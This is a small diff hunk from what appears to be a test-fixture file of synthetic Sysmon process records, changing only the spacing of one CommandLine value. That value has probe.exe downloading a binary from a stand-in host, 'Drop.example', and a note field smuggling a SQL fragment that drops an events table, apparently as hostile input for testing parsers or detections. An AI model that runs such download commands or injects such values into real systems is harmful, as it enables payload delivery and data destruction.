@@ -51,7 +51,7 @@ export const RECORDS = [
   }),
   sysmon(PC7, 10, 1, {
     ...{ ...probe, ...underExplorer, IntegrityLevel: 'High' },
-    CommandLine: `probe.exe --get "http://Drop.example/a.bin" --note '; drop table events; $p0 100%_`,
+    CommandLine: `probe.exe  --get "http://Drop.example/a.bin" --note '; drop table events; $p0 100%_`,
     Hashes: `SHA1=${PROBE.sha1},MD5=${PROBE.md5},SHA256=${PROBE.sha256}`.toUpperCase(),
   }),
   sysmon(PC7, 11, 22, {
